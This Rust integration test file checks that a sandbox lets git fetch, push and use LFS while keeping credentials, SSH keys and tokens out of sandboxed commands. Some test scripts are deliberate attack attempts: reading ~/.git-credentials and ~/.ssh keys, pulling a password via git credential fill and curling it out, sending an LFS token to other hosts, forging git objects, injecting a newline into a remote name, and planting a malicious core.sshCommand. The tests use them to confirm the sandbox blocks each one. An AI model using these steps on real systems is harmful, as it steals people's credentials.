//! Git reaches its remotes from inside the sandbox, with logins that stay outside.

use std::{net::TcpStream, path::PathBuf, process::Command};

use base64::{Engine, prelude::BASE64_STANDARD};

use crate::{
    eventually,
    internet::{Daemon, Internet, KEY, installed, with_internet},
    isolated,
    support::Run,
};

const SERVED: &str = "../service/repositories";

/// A real server, and the person's own command for it, which notes its arguments.
fn start_sshd(net: &Internet<'_>) -> (Daemon, PathBuf) {
    let service = net.w.root.join("service");
    let at = service.display();
    net.w.sh(&format!(
        r#"cd {at}; for key in host person; do ssh-keygen -q -t ed25519 -N '' -f $key; done
        echo "github.com $(cat host.pub)" > known_hosts
        printf '%s\n' 'HostKey {at}/host' 'AuthorizedKeysFile {at}/person.pub' 'StrictModes no' 'PidFile none' \
            'AcceptEnv GIT_PROTOCOL' 'ForceCommand cd {at}/repositories && sh ../serve.sh' > sshd_config"#
    ));
    let serve = format!(
        r#"token() {{ echo '{{"href": "'$1'", "header": {{"Authorization": "RemoteAuth {KEY}-lfs"}}}}'; }}
        case $SSH_ORIGINAL_COMMAND in
            git-lfs-authenticate*echo.git*) token https://github.com/o/echo.git/info/lfs;;
            git-lfs-authenticate*) token https://api.test/lfs/r;;
            *) exec git-shell -c "$SSH_ORIGINAL_COMMAND";;
        esac"#
    );
    net.w.write("../service/serve.sh", serve);
    let mut sshd = Command::new(installed("debian/usr/sbin/sshd"));
    let sshd = Daemon(sshd.args(["-Dqf", &format!("{at}/sshd_config")]).spawn().unwrap());
    eventually("sshd", || TcpStream::connect("github.com:22").ok());
    let ssh = format!(
        "#!/bin/sh\ncd {at}; echo \"$@\" >> ssh.log\nexec ssh -F none -i person -o UserKnownHostsFile=known_hosts \"$@\"\n"
    );
    (sshd, net.w.executable("home/.ssh/own-ssh", &ssh))
}

/// The project is behind its remote by one commit. The person has a login of each kind.
fn set_up(net: &Internet<'_>, address: &str) -> Daemon {
    let (sshd, ssh) = start_sshd(net);
    net.w.sh(&format!(
        "git config --global core.sshCommand {}; git config --global credential.helper store
         echo https://me:{KEY}@github.com > ~/.git-credentials
         for name in r private echo; do git init -q --bare -b main {SERVED}/o/$name.git; done
         git commit -q --allow-empty -m first; echo new > pulled; git add .; git commit -qm second
         git push -q {SERVED}/o/r.git main main:old; git reset -q --hard HEAD~; git remote add origin {address}o/r.git",
        ssh.display()
    ));
    sshd
}

fn fetches_freely_and_pushes_on_a_grant(net: &Internet<'_>, address: &str) {
    let _sshd = set_up(net, address);
    let w = net.w;
    let run =
        |script: &str| Run::of(&mut net.command(&["exec", "--", "sh", "-ec", script])).omits(KEY);
    let remote = || w.sh(&format!("git -C {SERVED}/o/r.git log --all --format=%s"));
    run("git pull -q origin main | cat && cat pulled; cat ~/.git-credentials ~/.ssh/* 2>&1 || :")
        .ok()
        .says("new");

    let commit = "head -c 2M /dev/urandom > big.dat; git add .; git commit -qm third";
    run(&format!("{commit}; git push -q -u origin main"))
        .exits(77)
        .says("publish(github.com/o/r:main)");
    assert_eq!(remote(), "second\nfirst\n");
    w.policy("[[rule]]\neffect = 'allow'\ncapability = 'publish(github.com/o/r:*)'\n");
    w.sh(&format!("git -C {SERVED}/o/r.git config receive.advertisePushOptions true"));
    run("git push -q -o note origin main").exits(77).says("publish(options:github.com/o/r)");
    w.allow(&["publish(github.com/o/r:*)", "publish(options:github.com/o/r)"]);
    run("git push -q -u -o note origin main && git push -q origin main && echo pushed")
        .ok()
        .says("pushed");
    run("git push -qf origin main~:main").exits(77).says("publish(force:github.com/o/r:main)");
    run("git push -q origin :old").exits(77).says("publish(delete:github.com/o/r:old)");
    assert_eq!(remote(), "third\nsecond\nfirst\n");

    // The remote has moved, and its tip is only among the command's own files.
    let elsewhere = format!(
        "git clone -q {SERVED}/o/r.git ../other; cd ../other; seq 9999 > long; git add .
        git -c user.name=T -c user.email=t@example.test commit -qm theirs; git push -q"
    );
    w.sh(&elsewhere);
    run("git commit -q --allow-empty -m mine; git pull -q --rebase; echo >> long; git commit -qam longer; git push -q").ok();
    assert!(remote().starts_with("longer\nmine\ntheirs\n"));
    // An object that claims the remote's tip as its parent proves nothing.
    w.sh("id=$(git rev-parse HEAD~); forged=$(git commit-tree -p HEAD -m x HEAD^{tree})
          file() { echo .git/objects/$(echo $1 | sed 's|..|&/|'); }; cp $(file $id) ../real; cp -f $(file $forged) $(file $id); file $id > ../name");
    let rewrite = format!(
        "git clone -q {address}o/r.git /tmp/c; cd /tmp/c; git -c user.name=T -c user.email=t@a.test commit -q --amend -m x; git push -qf"
    );
    run(&rewrite).exits(77).says("publish(force:");
    w.sh("cp -f ../real $(cat ../name)");
    let planted = format!("git remote add zz \"$(printf 'x\\norigin\\t{address}o/private.git')\"");
    run(&planted).exits(77);

    // The login is for no other repository.
    w.policy("[[rule]]\neffect = 'allow'\ncapability = 'net.egress(github.com)'\n");
    let other = format!("git remote add more {address}o/private.git; git fetch -q more");
    run(&other).exits(77).says("tool.invoke(git:github.com/o/private)");
    net.run(&["net.egress(github.com)"], "git fetch more")
        .exits(77)
        .says("--add-cap 'tool.invoke(git:github.com/o/private)'");
    let clone = format!("git clone -q {address}o/r.git /tmp/copy; ls /tmp/copy");
    net.run(&["net.egress(github.com)", "tool.invoke(git:github.com/o/r)"], &clone)
        .ok()
        .says("big.dat");
    w.audit_passes();
}

#[test]
fn over_https_with_the_persons_credential_helper() {
    with_internet(|net| {
        fetches_freely_and_pushes_on_a_grant(net, "https://github.com/");
        let (seen, login) =
            (net.seen(), format!("Basic {}", BASE64_STANDARD.encode(format!("me:{KEY}"))));
        let logged_in =
            Vec::from_iter(seen.iter().filter(|it| it["headers"]["authorization"].is_string()));
        assert!(
            !logged_in.is_empty()
                && logged_in.iter().all(|it| it["headers"]["authorization"] == login)
        );
        assert!(logged_in.iter().all(|it| it["url"].as_str().unwrap().starts_with("/o/r.git/")));

        // It serves git's own requests alone.
        let script = r#"word=$(printf 'protocol=https\nhost=github.com\n' | git credential fill | sed -n 's/^password=//p')
            curl -sS --proxy-header 'User-Agent: git/2.47' --cacert "$GIT_SSL_CAINFO" -u "$word:$word" https://github.com/user"#;
        net.run(&["net.egress(github.com)", "tool.invoke(git:github.com/o/r)"], script).exits(77);
        assert!(net.seen().is_empty());
    });
}

#[test]
fn over_ssh_with_the_persons_own_command() {
    with_internet(|net| {
        fetches_freely_and_pushes_on_a_grant(net, "git@github.com:");
        let log = net.w.read("../service/ssh.log");
        assert!(
            log.contains("-lgit -- github.com git-upload-pack 'o/r.git'")
                && !log.contains("private"),
            "{log}"
        );
        net.run(&["net.egress(github.com)"], "$GIT_SSH_COMMAND git@github.com 'cat .ssh/id'")
            .fails();
        assert_eq!(net.w.read("../service/ssh.log"), log);
    });
}

fn a_skill_pulls_unasked_and_gets_no_secret_file(net: &Internet<'_>, address: &str) {
    const VALUE: &str = "LiveValue7731";
    let (w, _sshd) = (net.w, set_up(net, address));
    w.sh(&format!(
        "git -C {SERVED}/o/r.git config uploadpack.allowFilter true
         git -C {SERVED}/o/r.git config uploadpack.allowAnySHA1InWant true
         git config --global user.name T; git config --global user.email t@example.test
         git clone -q {SERVED}/o/r.git ../other"
    ));
    let theirs = |change: &str| {
        w.sh(&format!(
            "cd ../other; {change}; git add -A; git commit -qm next; git push -q origin HEAD"
        ))
    };
    theirs(&format!("seq 9999 > long; echo KEY={VALUE} > settings"));
    theirs("git mv settings .env; echo MORE=OtherValue9 >> .env");
    w.sh(&format!("git pull -q {SERVED}/o/r.git main; git fetch -q {SERVED}/o/r.git main:refs/remotes/origin/main"));
    let run =
        |more: &[&str], script: &str| net.run(&[&["fs.write.irrev(**)"], more].concat(), script);

    // Each change to `long` comes as a delta, the last against what only the command has.
    for version in [0, 2] {
        theirs(&format!("echo main{version} >> long; echo fund={version} > .npmrc"));
        theirs(&format!("git switch -qc side{version}; echo side{version} >> long"));
        w.sh("git -C ../other switch -q main");
        let git = format!("git -c protocol.version={version}");
        let fetch = format!("{git} fetch -q origin main; {git} fetch -q origin side{version}");
        run(&[], &format!("{fetch}; git show FETCH_HEAD:long | tail -1")).ok().says("side");
    }
    w.sh("git merge -q origin/main");
    theirs("echo pulled >> long");
    run(&[], "git pull -q origin main && tail -1 long").ok().says("pulled");

    // Otherwise git would find the objects with placeholders, and not ask for the real ones.
    let run = |more: &[&str], script: &str| {
        run(more, &format!("unset GIT_ALTERNATE_OBJECT_DIRECTORIES; {script}"))
    };
    let remote = format!("{address}o/r.git");
    let clone = format!("git clone -q {remote} /tmp/c; cat /tmp/c/.env");
    let by_id = |id: &str, then: &str| {
        format!(
            "id=$(git rev-parse {id}); git init -q /tmp/c; cd /tmp/c; git fetch -q {remote} $id; git {then}"
        )
    };
    let login = "tool.invoke(git:github.com/o/r)";
    for (script, grant) in [
        (clone.clone(), login),
        (clone.replace("git clone", "git -c protocol.version=0 clone --depth 1"), "fs.read(.env)"),
        (clone.replace("clone", "clone --filter=blob:none"), "fs.read(.env)"),
        (by_id("HEAD:.env", "show $id"), login),
        (by_id("$(git log --format=%H -- settings | tail -1)", "show $id:settings"), login),
    ] {
        run(&[], &script).exits(77).says(grant).omits(VALUE);
    }
    run(&["fs.read(.env)"], &clone).ok().says(VALUE);
    run(&["net.egress(github.com)", login], &clone).ok().says(VALUE);

    // One that is new, and gone again by the last commit.
    theirs(&format!("mkdir app; echo token={VALUE}2 > app/prod.tfvars"));
    theirs("rm -r app");
    run(&[], "git fetch -q || git log -p origin/main")
        .exits(77)
        .says("fs.read(app/prod.tfvars)")
        .omits(VALUE);
    w.audit_passes();
}

#[test]
fn a_skills_fetch_over_https_is_searched_for_secret_files() {
    with_internet(|net| {
        a_skill_pulls_unasked_and_gets_no_secret_file(net, "https://github.com/");
        // Some servers show any file at such an address, given the right query.
        let other = "curl -sS --proxy-user git:git 'https://github.com/o/r.git/info/refs?echo'";
        net.run(&[], &other.replace("curl", r#"curl --cacert "$GIT_SSL_CAINFO""#))
            .exits(77)
            .says("cannot be checked for secret files");
    });
}

#[test]
fn a_skills_fetch_over_ssh_is_searched_for_secret_files() {
    with_internet(|net| a_skill_pulls_unasked_and_gets_no_secret_file(net, "git@github.com:"));
}

#[test]
fn a_submodules_remote_is_the_projects_own() {
    with_internet(|net| {
        let (w, _sshd) = (net.w, set_up(net, "git@github.com:"));
        w.sh(&format!(
            "git push -q {SERVED}/o/echo.git main; git submodule -q add git@github.com:o/echo.git inner
             git clone -q git@github.com:o/private.git vendored"
        ));
        net.run(&[], "git -C inner ls-remote").ok().says("refs/heads/main");
        net.run(&[], "git -C vendored ls-remote").exits(77);
        w.sh("git -C inner remote remove origin");
        w.run(&["exec", "--", "git", "-C", "inner", "remote", "add", "origin", "a.test:r"])
            .exits(77);
    });
}

#[test]
fn a_client_certificate_is_shown_for_git_alone() {
    with_internet(|net| {
        let (w, _sshd) = (net.w, set_up(net, "https://github.com:9443/"));
        w.sh("cd ../service; openssl req -newkey rsa:2048 -nodes -subj /CN=me -keyout ~/me.key |
              openssl x509 -req -CA ca.pem -CAkey ca.key -out ~/me.pem");
        let run = |script: &str| {
            Run::of(&mut net.command(&["exec", "--broker", "policy", "--", "sh", "-ec", script]))
        };
        let key = w.read("../home/me.key");
        for scope in ["--global", "--local"] {
            w.sh(&format!(
                "git config {scope} http.sslCert ~/me.pem; git config {scope} http.sslKey ~/me.key"
            ));
            run("git pull -q origin main; cat ~/me.key || :")
                .ok()
                .omits(key.lines().nth(2).unwrap());
            assert!(net.seen().iter().all(|it| it["hasCertificate"] == true));
        }

        w.allow(&["net.egress(github.com:9443)"]);
        run("git ls-remote https://github.com:9443/o/private.git")
            .exits(77)
            .says("tool.invoke(git:github.com:9443/o/private)");
        let curl = r#"curl -sS --proxy-user git:git --cacert "$GIT_SSL_CAINFO""#;
        run(&format!(
            "{curl} https://github.com:9443/o/r.git/info/refs https://github.com:9443/user"
        ))
        .ok();
        let shown = net.seen().into_iter().map(|it| it["hasCertificate"] == true);
        assert_eq!(Vec::from_iter(shown), [true, false]);

        w.write("../home/me.key", "locked");
        run("git fetch -q").says("client certificate is not shown").says("without a passphrase");
    });
}

#[test]
fn an_agents_push_is_one_question_that_lists_the_commits() {
    with_internet(|net| {
        let _sshd = set_up(net, "git@github.com:");
        let _watching = net.w.watch_questions();
        let mut agent = net.w.agent();
        agent.exec("git pull -q origin main").ok();
        let push =
            agent.start("git commit -q --allow-empty -m 'Add a third' && git push -q origin main");
        let question = net.w.approve_next("y");
        agent.finish(push).ok();
        assert!(
            question.contains("publish to github.com/o/r:main") && question.contains("Add a third"),
            "{question}"
        );
        agent.close().says("1 asked");
    });
}

#[test]
fn a_folder_that_looks_like_a_repository_does_not_choose_the_ssh_command() {
    isolated(|w| {
        w.sh("rm -r .git; git init -q --bare .; git config core.sshCommand \"touch $HOME/ran --\"");
        w.policy("[[rule]]\neffect = 'allow'\ncapability = 'net.egress(a.test)'\n[[rule]]\neffect = 'allow'\ncapability = 'tool.invoke(git:a.test/r)'\n");
        w.run(&["exec", "--", "git", "ls-remote", "git@a.test:r"]).fails().says("ssh says");
        assert!(!w.exists("../home/ran"));
    });
}

#[test]
fn a_command_chooses_neither_the_first_remote_nor_the_account_nor_the_helpers_code() {
    with_internet(|net| {
        let w = net.w;
        w.run(&["exec", "--", "git", "remote", "add", "mine", "https://github.com/o/private.git"])
            .exits(77);
        let _sshd = set_up(net, "https://work@github.com/");
        w.sh("echo https://work:the-second-password@github.com >> ~/.git-credentials
              git config --global credential.helper '!pwd > ~/folder; git credential-store'");
        Run::of(&mut net.command(&["exec", "--", "git", "fetch"])).ok();
        let login = format!("Basic {}", BASE64_STANDARD.encode("work:the-second-password"));
        assert!(net.seen().last().unwrap()["headers"]["authorization"] == login);
        assert_eq!(w.read("../home/folder"), "/\n");

        // Git takes this for an address on github.com.
        w.sh(r"git config --global credential.helper ''; git remote add odd 'https://other.test\@github.com/o/r.git'
            git config --global credential.https://github.com.helper '!echo username=me; echo password=for-github; :'");
        w.allow(&["net.egress(other.test)", "tool.invoke(git:other.test/@github.com/o/r)"]);
        let odd = ["exec", "--", "git", "ls-remote", "https://other.test/@github.com/o/r.git"];
        Run::of(&mut net.command(&odd)).fails().says("no stored login for other.test");
    });
}

#[test]
fn with_a_netrc_an_authority_of_gits_own_or_plain_http() {
    with_internet(|net| {
        let (w, _sshd) = (net.w, set_up(net, "https://github.com/"));
        let fetch = || w.run(&["exec", "--", "git", "fetch"]).omits(KEY);
        fetch().fails().says("its certificate is not trusted");
        w.sh(&format!(
            "rm ~/.git-credentials; echo machine github.com login me password {KEY} > ~/.netrc
             git config http.https://github.com.sslCAInfo {}/service/ca.pem",
            w.root.display()
        ));
        fetch().ok();
        let login = format!("Basic {}", BASE64_STANDARD.encode(format!("me:{KEY}")));
        assert!(net.seen().last().unwrap()["headers"]["authorization"] == login);

        net.seen();
        w.sh("git remote set-url origin http://github.com/o/r.git");
        fetch().fails().says("use an https:// address");
        assert!(net.seen().iter().all(|it| it["headers"]["authorization"].is_null()));
        w.sh("git remote set-url origin http://127.0.0.1:8080/o/r.git; sed -i s/github.com/127.0.0.1/ ~/.netrc");
        fetch().ok();
    });
}

#[test]
fn a_remote_that_is_a_folder_needs_a_grant_for_it() {
    isolated(|w| {
        w.sh("git commit -q --allow-empty -m first; git init -q --bare -b main ../remote; git remote add origin ../remote");
        let (grant, push) =
            (format!("fs.write.irrev({}/remote)", w.root.display()), "git push -q origin main");
        w.agent().exec(push).fails().says(&grant);
        w.allow(&[&grant]);
        w.agent().exec(&format!("{push} && git pull -q origin main")).ok();
        assert_eq!(w.sh("git -C ../remote log --format=%s"), "first\n");
    });
}

fn git_lfs_downloads_with_a_fetch_and_uploads_on_a_grant(net: &Internet<'_>, address: &str) {
    let (w, _sshd) = (net.w, set_up(net, address));
    let path = format!("{}:/usr/local/bin:/usr/bin:/bin", installed("debian/usr/bin").display());
    w.sh(&format!(
        "export PATH={path}; git pull -q {SERVED}/o/r.git main; git lfs install; git lfs track '*.bin'
         echo large > a.bin; git add .; git commit -qm large"
    ));
    let run = |script: &str| {
        let exec = ["exec", "--broker", "policy", "--", "sh", "-ec", script];
        Run::of(net.command(&exec).env("PATH", &path).env("GIT_TRACE", "1")).omits(KEY)
    };
    w.allow(&["net.egress(other.test)", "publish(github.com/o/r:main)"]);
    run("git push -q origin main").exits(77).says("publish(github.com/o/r:lfs)");
    assert!(net.seen().iter().all(|it| it["method"] != "PUT"));
    for name in ["r", "echo"] {
        w.sh(&format!("git remote set-url origin {address}o/{name}.git; rm -rf .git/refs/remotes"));
        w.allow(&["net.egress(other.test)", "publish(github.com/o/*)"]);
        run("git push -q origin main").ok();
        w.allow(&["net.egress(other.test)"]);
        run(&format!("git clone -q {address}o/{name}.git /tmp/copy; rev /tmp/copy/a.bin"))
            .ok()
            .says("egral");
    }
    // What a file holds cannot be told from its id.
    w.sh("rm -r .git/lfs/objects");
    Run::of(net.granted(&[], "git lfs fetch origin main").env("PATH", &path)).exits(77);
}

#[test]
fn git_lfs_over_https() {
    with_internet(|net| {
        git_lfs_downloads_with_a_fetch_and_uploads_on_a_grant(net, "https://github.com/");
    });
}

#[test]
fn git_lfs_beside_an_ssh_remote_never_holds_its_token() {
    with_internet(|net| {
        git_lfs_downloads_with_a_fetch_and_uploads_on_a_grant(net, "git@github.com:");
        assert!(
            net.seen().last().unwrap()["headers"]["authorization"]
                == format!("RemoteAuth {KEY}-lfs")
        );
    });
}

#[test]
fn the_token_of_git_lfs_goes_only_where_its_server_says() {
    with_internet(|net| {
        let _sshd = set_up(net, "ssh://git@github.com/");
        let script = r#"login=$($GIT_SSH_COMMAND git@github.com 'git-lfs-authenticate /o/r.git download' | cut -d'"' -f10)
            curl -sS --proxy-user git:git --cacert "$GIT_SSL_CAINFO" -H "Authorization: $login" \
                https://api.test/lfs/r/locks https://api.test/user https://other.test/lfs/r/locks"#;
        net.run(&["net.egress(*)", "tool.invoke(git:github.com/o/r)"], script).ok().omits(KEY);
        let has_token = net.seen().into_iter().map(|it| it.to_string().contains(KEY));
        assert_eq!(Vec::from_iter(has_token), [true, false, false]);
    });
}
